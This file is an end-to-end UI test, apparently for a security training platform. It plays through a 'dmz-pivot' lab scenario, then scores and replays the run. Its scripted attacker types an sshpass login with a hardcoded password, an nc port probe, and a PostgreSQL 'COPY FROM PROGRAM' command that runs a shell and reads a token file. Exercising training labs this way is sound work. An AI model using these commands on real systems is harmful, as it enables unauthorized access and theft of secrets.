import { enter, runStatus } from '../../e2e/testing/run-view.ts';
import { button, expect, openExample, type Scene, takeSecret, trustIfAsked } from './scene.ts';

export const challenge: Scene = async (stage) => {
  const { page, shoot } = stage;
  await openExample(stage, 'dmz-pivot');
  await button(page, 'Play…').click();
  await page.getByLabel('Time limit').selectOption('30');
  await shoot('choose');
  await button(page, 'Start').click();
  await trustIfAsked(page);
  await expect(runStatus(page)).toHaveText(/Running|Failed|Kept up/);
  const ssh = 'sshpass -p sunshine ssh -qo StrictHostKeyChecking=no webops@10.80.10.10';
  await enter(page, 'attacker', 'nc -zvw1 10.80.20.10 22', /timed out/);
  await takeSecret(page, 'web-login', `${ssh} 'cat flag.txt; echo'`);
  const run = "create temp table t (l text); copy t from program 'cat ../../token'; table t";
  await takeSecret(page, 'db-shell', `${ssh} psql -Atq -h 10.80.20.10 -U shop <<<"${run}"`);
  await shoot('play');
  await button(page, 'Finish and score').click();
  await page.getByText('Record sealed').waitFor();
  await shoot('played');
  await button(page.locator('.run-outcome'), 'Review').click();
  await page.getByRole('region', { name: 'Score of pivot' }).waitFor();
  await shoot('review');
  await button(
    page.getByRole('region', { name: 'Score of pivot' }),
    'Trace db-shell in Replay',
  ).click();
  await page.getByTestId('step-file').click();
  await page.locator('[data-testid=process-row][aria-current]').waitFor();
  await page.getByRole('region', { name: 'Process detail' }).getByText('Opened').waitFor();
  await shoot('replay-goal');
};
